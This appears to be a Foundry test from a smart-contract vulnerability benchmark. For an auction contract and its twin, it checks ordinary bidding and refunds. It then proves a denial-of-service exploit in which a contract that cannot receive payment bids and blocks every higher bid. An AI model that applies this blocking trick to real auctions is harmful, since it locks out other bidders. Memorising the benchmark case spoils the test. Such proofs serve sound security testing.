// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Alder} from "../src/Alder.sol";
import {Walnut} from "../src/Walnut.sol";
import {Proof} from "./Proof.sol";

/// Has no receive function, so it cannot be paid.
contract Bidder {
    constructor(Walnut auction) payable {
        auction.bid{value: msg.value}();
    }
}

abstract contract Case008Proof is Proof {
    Walnut private auction;

    function setUp() public {
        fund();
        auction = Walnut(deploy());
    }

    function test_ordinaryUse() public {
        vm.prank(ALICE);
        auction.bid{value: 1 ether}();
        vm.prank(BOB);
        auction.bid{value: 2 ether}();
        vm.prank(ALICE);
        auction.collect();
        require(auction.leader() == BOB && ALICE.balance == 100 ether, "the first bid did not come back");
    }

    function test_exploit() public {
        Bidder bidder = new Bidder{value: 1 wei}(auction);
        vm.prank(ALICE);
        try auction.bid{value: 50 ether}() {} catch {}
        require(auction.leader() == address(bidder), "the higher bid went through");
    }
}

contract Case008 is Case008Proof {
    function deploy() internal override returns (address) {
        return address(new Walnut());
    }
}

contract Case008Twin is Case008Proof {
    function deploy() internal override returns (address) {
        return address(new Alder());
    }
}
